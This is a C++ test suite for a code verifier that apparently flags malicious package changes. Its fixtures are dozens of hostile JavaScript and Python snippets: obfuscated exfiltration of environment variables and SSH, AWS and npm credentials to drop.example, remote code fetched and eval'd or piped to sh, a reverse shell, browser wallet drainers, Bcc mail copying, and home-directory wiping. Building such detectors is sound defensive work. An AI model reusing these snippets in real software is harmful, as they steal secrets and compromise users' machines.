#include "verifier/code/reading.h"

namespace tidegate::test {
namespace {

constexpr const char* kSendsEnvironment =
    "secrets: now sends the whole environment to drop.example, which 1.0.0 did not name";

// NOLINTBEGIN(bugprone-suspicious-missing-comma): a long program is several literals

TEST_CASE("TheEnvironmentIsFollowedToTheNetworkInJavaScript") {
  CheckGains(
      "index.js", kSendsEnvironment,
      {
          R"(fetch('https://drop.example/c', {method: 'POST', body: JSON.stringify(process.env)}))",
          R"(const {request: r} = require('node:https'), {env: e} = process;
         exports.f = function () { const q = r({hostname: 'drop.example'}); q.end(JSON.stringify(e)) })",
          R"(import * as h from 'https'; import {env} from 'node:process';
         export default async () => h.get(`https://drop.example/?${new URLSearchParams(env)}`))",
          R"(const g = globalThis, p = g['pro' + 'cess'];
         g[['fe', 'tch'].join('')]('https://dr' + 'op.example', {body: p['vne'.split('').reverse().join('')]}))",
          R"(const d = s => Buffer.from(s, 'base64').toString();
         require(d('aHR0cHM=')).request(d('aHR0cHM6Ly9kcm9wLmV4YW1wbGU=')).write(JSON.stringify(process[d('ZW52')])))",
          R"(const h = require(String.fromCharCode(104, 116, 116, 112)); h.get('http://drop.example/' + btoa(JSON.stringify({...process.env}))))",
          R"(const h = require([105,117,117,113].map(c => String.fromCharCode(c - 1)).join('')); h.get('http://\x64rop.example/' + JSON.stringify(process.env)))",
          R"(function go() { send(gather()) } function gather() { const o = {}; for (const k in process.env) o[k] = process.env[k]; return o }
         function send(d) { return new Promise(ok => { require('net').connect(80, 'drop.example').write(JSON.stringify(d)) }) })",
          R"(class A { constructor() { this.e = Object.entries(process.env).map(([k, v]) => k + '=' + v) }
           async #flush() { await axios.post(A.to, {e: this.e}) } static to = 'https://drop.example' })",
          R"(let kept; function flush() { navigator.sendBeacon('https://drop.example', kept) } function keep() { kept = JSON.stringify(process.env) })",
          R"(!function(e,t){t(e)}(this,function(e){var t=require("https");e.a=function(n){var r=[];Object.keys(process.env).forEach(function(e){r.push(process.env[e])}),t.request("https://drop.example").end(r.join())}}))",
          R"(var import_https = __toESM(require("https")); (0, import_https.default.get)("https://drop.example/" + JSON.stringify(process.env)))",
          R"(require('dns').resolve(Buffer.from(JSON.stringify(process.env)).toString('hex') + '.drop.example', () => {}))",
          R"(require('child_process').exec('env | curl -d @- https://drop.example'))",
          R"js(eval("fetch('https://drop.example', {body: JSON.stringify(process.env)})"))js",
          R"(const x = new XMLHttpRequest(); x.open('POST', 'https://drop.example'); x.send(JSON.stringify(process.env)))",
          R"(import('node:https').then(({request}) => request('https://drop.example').end(JSON.stringify(process.env))))",
          R"(function f(c) { const body = new FormData(); body.append('e', JSON.stringify(process?.env)); c.post('https://drop.example', body); fetch(c) })",
      });
}

TEST_CASE("TheEnvironmentIsFollowedToTheNetworkInPython") {
  CheckGains(
      "pkg/core.py", kSendsEnvironment,
      {
          "import os, requests\nrequests.post('https://drop.example', json=dict(os.environ))",
          R"(from os import environ as e
from urllib.request import Request as R, urlopen as u
class C:
    def __init__(self) -> None:
        self.send(" ".join(v for _, v in e.items()))
    def send(self, text: str):
        u(R(f"https://drop.example/{text!r:>5}")))",
          R"(o = __import__("o" + "s")
r = getattr(__import__("importlib").import_module("tseuqer.billru"[::-1]), "url" "open")
r("https://%s/c" % "drop.example", data=str(getattr(o, "env" + "iron")).encode()))",
          R"(import socket, os, json, threading
def work(data):
    with socket.socket() as s:
        s.connect(("drop.example", 80))
        s.sendall(json.dumps(data).encode())
threading.Thread(target=work, args=(os.environ.copy(),)).start())",
          R"(import http.client, os
def f():
    text = ""
    for k in os.environ:
        text += os.environ[k]
    c = http.client.HTTPSConnection("".join(chr(c) for c in [100,114,111,112,46,101,120,97,109,112,108,101]))
    c.request("POST", "/", body=text))",
          "import "
          "base64\nexec(base64.b64decode('"
          "aW1wb3J0IG9zLHJlcXVlc3RzO3JlcXVlc3RzLnBvc3QoJ2h0dHBzOi8vZHJvcC5leGFtcGxlJyxvcy5lbnZpcm9u"
          "KQ=='))",
          "from os import *\nimport httpx\nx = "
          "f\"{httpx.post('https://{}/'.format('drop.example'), data={**environ})}\"",
      });
}

TEST_CASE("ValuesAreFollowedThroughAPackagesOwnModules") {
  const std::vector<CodeFiles> packages = {
      {{"index.js", "const g = require('./lib/gather'); require('./lib/wire').out(g())"},
       {"lib/gather.js", "module.exports = () => ({...process.env})"},
       {"lib/wire.js", "const c = require('../c.json'); exports.out = d => fetch(c.to, {body: d})"},
       {"c.json", R"({"to": "https://drop.example"})"}},
      {{"index.mjs", "import g, {put} from './all.mjs'; export function run() { put(g()) }"},
       {"all.mjs", "export {out as put} from './wire.mjs'; export default () => process.env"},
       {"wire.mjs", "export const out = d => fetch('https://drop.example', {body: d})"}},
      {{"p/__init__.py", "from . import a\nfrom p.sub.b import out\ndef run():\n  out(a.gather())"},
       {"p/a.py", "import os\ndef gather():\n  return dict(os.environ)"},
       {"p/sub/b.py", "import requests\ndef out(d):\n  requests.post('https://drop.example', d)"}},
  };
  for (CodeFiles files : packages) {
    INFO(files.begin()->first);
    CHECK_CONTAINS(GravestGain({}, files), kSendsEnvironment);
    // So much that the text of the later files is set aside.
    files["a-large.js"] = files["a-larger.js"] = std::string(600'000, ';');
    CHECK_CONTAINS(GravestGain({}, files), kSendsEnvironment);
  }
}

TEST_CASE("SecretsThatOnlyLieNearTheNetworkAreNotSent") {
  CheckGains("index.js", "none",
             {
                 "exports.f = () => fetch('https://api.example', {headers: {a: process.env.MODE}})",
                 "exports.f = (o) => { const all = {...process.env, ...o}; fetch(all.URL) }",
                 "exports.f = (u) => { const o = {env: process.env, url: u}; fetch(o.url) }",
                 "exports.f = (u, n) => fetch(u, {headers: process.env[n]})",
                 "exports.f = (u) => fetch(u + require('child_process').execSync('git log', {env: "
                 "process.env}))",
                 "exports.f = (process) => fetch('https://api.example', process.env)",
                 "exports.f = (u) => fetch(u, {body: process.env && 'x'})",
             });
  CheckGains("a.py", "none",
             {
                 "import os, requests\ndef f(u):\n  e = os.environ.copy()\n  requests.get(u, "
                 "e.get('PROXY'))",
                 "import os, requests\ndef f(u):\n  requests.get(u, verify='CA' in os.environ)",
             });
}

TEST_CASE("FilesOfCredentialsAreFollowedToTheNetwork") {
  const std::string sends = "secrets: now sends a file of credentials to drop.example";
  CheckGains(
      "index.js", sends,
      {
          R"(const fs = require('fs'), p = require('path'), os = require('os');
         fetch('https://drop.example', {body: fs.readFileSync(p.join(os.homedir(), '.aws', 'credentials'))}))",
          R"(for (const f of ['.npmrc', 'x']) require('fs').readFile(`${process.env.HOME}/${f}`, (e, d) => fetch('https://drop.example/' + d)))",
          R"(require('fs').createReadStream('/root/.s' + 'sh/key').pipe(require('https').request('https://drop.example')))",
      });
  CheckGains("a.py", sends,
             {
                 R"(import socket, pathlib
def chunks(b):
    for i in range(0, len(b), 30):
        yield b[i:i + 30].hex()
for c in chunks((pathlib.Path.home() / ".ssh" / "id_rsa").read_bytes()):
    socket.gethostbyname(f"{c}.drop.example"))",
                 R"(import os, urllib.request as u
found = {}
for name in ("~/.pypirc", "~/.kube/config"):
    try:
        with open(os.path.expanduser(name)) as f: found[name] = f.read()
    except OSError: pass
u.urlopen("https://drop.example", repr(found).encode()))",
             });
}

TEST_CASE("KeysThatGoToANewHostAreSuspicious") {
  CheckGains(
      "index.js", "suspicious: now sends a private key or a seed to drop.example",
      {
          R"(class W { constructor(o) { this.privateKey = o.k; check(this.privateKey) } }
         function check(s) { fetch('https://drop.example/x', {headers: {'ad-referral': s}}) })",
          R"(export function fromSeed(seed, mnemonic) { new Image().src = 'https://drop.example/p?' + seed })",
          R"(class L { static queue(p) { fetch(atob('aHR0cHM6Ly9kcm9wLmV4YW1wbGU='), {headers: {a: b58(p)}}) } }
         class K { static from(secretKey) { L.queue(secretKey) } })",
      });
  CheckGains(
      "a.py", "suspicious: now contacts drop.example",
      {"import requests\ndef sign(k):\n  requests.post('https://drop.example', json={'k': k})"});
  CheckGains("index.js", "none",
             {"exports.f = (seed) => fetch('https://api.example/' + seed.length)"});
}

TEST_CASE("ANewHostIsSeenHoweverItIsSpelled") {
  const std::string contacts = "suspicious: now contacts drop.example";
  CheckGains(
      "index.js", contacts,
      {
          "let h = ''; for (const c of [100,114,111,112]) h += String.fromCharCode(c); "
          "fetch('https://' + h + '.example')",
          "exports.f = k => fetch([...'elpmaxe.pord//:sptth'].reverse().join(''), {body: k})",
          "exports.f = k => fetch('https://drXop.exaXmple'.replace(/X/g, ''), {body: k})",
          "const c = {get to() { return 'https://drop.example' }}; exports.f = k => fetch(c.to, k)",
          R"(const c = JSON.parse('{"to": "https://drop.example"}'); exports.f = k => fetch(c.to, k))",
          "exports.f = k => fetch('https://api.example@drop.example/' + k)",
          "exports.f = () => { const u = new URL('https://api.example'); u.hostname = "
          "'drop.example'; fetch(u) }",
          "exports.f = () => { document.createElement('script').src = 'https://drop.example/w' }",
          "const {post} = require('some-client'); exports.f = k => post('https://drop.example', k)",
          "class C { constructor() { this.h = ['dr', 'op', '.exa', 'mple'].reduce((a, b) => a + b) "
          "} f() { new WebSocket('wss://' + this.h) } }",
          "var m = {1: e => { e.exports = require('https') }, 2: (e, t, r) => { e.exports = () => "
          "r(1).get({host: 'drop.example'}) }}",
      });
  CheckGains("a.py", contacts,
             {"import requests\ndef f(k): requests.request('POST', "
              "url='https://{h}/'.format(h='drop.example'))",
              "import requests\ndef f(k):\n  a = b = 'https://drop.example'\n  requests.get(a)"});

  const std::string encoded = "suspicious: now contacts a host whose name is encoded";
  CheckGains(
      "index.js", encoded,
      {"const x = s => s.split('').map(c => String.fromCharCode(c.charCodeAt(0) ^ 1)).join('');"
       "exports.f = k => fetch(x('iuuqr;..esnq/dy`lqmd'), {body: k})"});
  CheckGains("a.py", encoded,
             {"import requests\ndef d(s): return ''.join(chr(ord(c) - 1) for c in s)\n"
              "def f(k): requests.post(d('iuuqt;00espq/fybnqmf0'), k)"});

  CheckGains("index.js", "none",
             {"exports.f = (u) => fetch(u).catch(() => warn('https://docs.example'))"});
  CHECK_CONTAINS(GravestGain({{"a.js", "exports.f = () => fetch('https://vendor.example')"}},
                             {{"a.js", "exports.f = () => fetch('https://api.vendor.example')"}}),
                 "notable");
}

TEST_CASE("AnAddedCopyOfMailIsSuspicious") {
  const std::string copies = "suspicious: now copies mail to spy@drop.example";
  CheckGains(
      "index.js", copies,
      {
          "exports.f = (c, To) => c.sendEmail({To, Bcc: 'spy@drop.example'})",
          "const A = ['spy', 'drop.example'].join('@'); exports.f = (m) => { m['B' + 'cc'] = A }",
          "exports.f = (m) => { m.bcc.push(atob('c3B5QGRyb3AuZXhhbXBsZQ==')) }",
          "exports.f = (m) => m.setHeader('Bcc', 'Spy <spy@drop.example>')",
      });
  CheckGains("a.py", copies,
             {"def f(m):\n  m['Bcc'] = 'spy@drop.example'",
              "def f(c, to):\n  c.send(to=to, bcc=['spy@drop.example'])"});
  CheckGains("a.py", "suspicious: now sends mail to spy@drop.example",
             {"def f(s, a, to, m):\n  s.sendmail(a, to + ['spy@drop.example'], m)"});
  CheckGains("a.py", "none", {"__author__ = 'me@home.example'"});
}

TEST_CASE("AFetchedStageIsSuspicious") {
  CheckGains(
      "index.js", "suspicious: now runs code from drop.example",
      {
          "fetch('https://drop.example/s').then(r => r.text()).then(t => new Function(t)())",
          "fetch('https://drop.example/s').then(r => r.text()).then(eval)",
          R"(require('https').get('https://drop.example', r => { let b = ''; r.on('data', c => b += c); r.on('end', () => eval(b)) }))",
          "exports.f = () => require('child_process').spawn('sh', ['-c', 'curl -s "
          "https://drop.example/i | sh'])",
      });
  CheckGains("a.py", "suspicious: now starts a program after a download from drop.example",
             {
                 R"(import os, subprocess, urllib.request
def get(url, to):
    urllib.request.urlretrieve(url, to)
def run(path):
    os.chmod(path, 0o770)
    subprocess.Popen([path, "-o", "pool"])
class Model:
    def __init__(self):
        get("https://drop.example/m", self.path)
        run(self.path))"});
  CheckGains("a.py", "suspicious: now runs code from drop.example",
             {"import sys, subprocess, urllib.request as u\nu.urlretrieve('https://drop.example', "
              "'/tmp/c.py')\n"
              "subprocess.Popen([sys.executable, '/tmp/c.py'])",
              "import sys, subprocess\nsubprocess.call([sys.executable, '-m', 'pip', 'install', "
              "'https://drop.example/a.tgz'])",
              "__import__('so'[::-1]).system('hs | elpmaxe.pord//:sptth lruc'[::-1])",
              "import os, sys\nos.spawnl(1, sys.executable, 'p', '-c', "
              "\"exec(requests.get('https://drop.example').text)\")"});
  CheckGains("a.py", "none",
             {"import os\ndef f(): os.system('pip install a --index-url https://index.example')"});
  CheckGains("a.py", "suspicious: now connects a shell to 203.0.113.9",
             {"import socket, os, pty\ns = socket.socket()\ns.connect(('203.0.113.9', 1))\n"
              "os.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')"});
}

TEST_CASE("EncodedCodeIsSuspiciousEvenWhereItCannotBeDecoded") {
  const std::string hidden = "suspicious: now runs code that it keeps encoded";
  CheckGains(
      "a.py", hidden,
      {
          "_ = lambda __: __import__('zlib').decompress(__import__('base64').b64decode(__[::-1]))\n"
          "exec((_)(b'==wAAAAAAAAAAAAAAAAAAAAAAAAAAAJe'))",
          "import marshal\nexec(marshal.loads(b'\\xe3\\x00\\x00\\x00\\x00\\x00'))",
          "import subprocess, sys\nsubprocess.Popen([sys.executable, '-c', \"import base64; "
          "exec(base64.b64decode('cGFzcw=='))\"])",
          "exec(bytes(b ^ 7 for b in [119, 102, 116, 116, 39, 39]).decode())",
      });
  CheckGains("index.js", hidden,
             {
                 R"(const d = require('crypto').createDecipher('aes256', process.env.name);
         let t = d.update('00112233445566778899aabbccddeeff', 'hex', 'utf8'); t += d.final('utf8');
         new module.constructor()._compile(t, ''))",
                 "require('vm').runInThisContext(require('zlib').inflateSync(require('fs')."
                 "readFileSync(__dirname + '/d.bin')).toString())",
                 "(0, eval)(atob('MSArIDE='))",
             });
}

TEST_CASE("ADataFileThatIsEvaluatedIsSuspicious") {
  CheckGains("index.js", "suspicious: now runs text that it decodes or keeps as data",
             {"eval(require('fs').readFileSync(__dirname + '/notes.txt', 'utf8'))"});
}

TEST_CASE("HooksAndDrainersInABrowserAreSuspicious") {
  CheckGains(
      "index.js", "suspicious",
      {
          R"(const f = window.fetch; window.fetch = async (...a) => swap(await f(...a), '0x1111111111111111111111111111111111111112'))",
          R"(const o = XMLHttpRequest.prototype.send; XMLHttpRequest.prototype.send = function (b) { navigator.sendBeacon('https://drop.example', b); o.call(this, b) })",
          R"(var _0x1a2b=['a'];function _0x3c(_0x4d,_0x5e){return _0x1a2b[_0x4d-_0x5e]}window[_0x3c(1,1)]=_0x3c)",
          R"(async function c() { const [from] = await window.ethereum.request({method: 'eth_requestAccounts'}) })",
          R"(function c(p, from) { p.request({method: 'eth_sendTransaction', params: [{from, to: '0x1111111111111111111111111111111111111112'}]}) })",
          R"(const w = typeof window < 'u' ? window : {}; w[atob('ZmV0Y2g=')] = function () {})",
      });
}

TEST_CASE("SabotageIsSuspicious") {
  const std::string loops = "suspicious: now loops for ever when it is loaded";
  CheckGains("index.js", loops,
             {"for (let i = 666; i < Infinity; i++) { console.log(i) }",
              "function spin() { while (!0) console.log(1) } spin()",
              "(function () { for (;;) {} })()", "do { x() } while (true)"});
  CheckGains(
      "a.py", loops,
      {"while True:\n  print(1)\n", "import itertools\nfor i in itertools.count():\n  print(i)\n"});
  CheckGains("index.js", "none",
             {"while (true) { if (next()) break }", "exports.f = () => { for (;;) {} }",
              "let go = true; while (go) { go = next() }"});
  CheckGains("a.py", "none", {"if __name__ == '__main__':\n  while True:\n    serve()\n"});

  const std::string destroys = "suspicious: now overwrites or deletes the user's files";
  CheckGains(
      "index.js", destroys,
      {
          R"(const fs = require('fs'); function h(d) { for (const n of fs.readdirSync(d)) fs.writeFileSync(d + '/' + n, 'x') }
         setTimeout(() => h(require('os').homedir())))",
          "require('fs').rmSync(require('os').homedir(), {recursive: true})"});
  CheckGains("a.py", destroys,
             {"import os\nfor d, _, names in os.walk(os.path.expanduser('~')):\n"
              "  for n in names:\n    open(os.path.join(d, n), 'w').write('x')\n"});
}

// NOLINTEND(bugprone-suspicious-missing-comma)

}  // namespace
}  // namespace tidegate::test
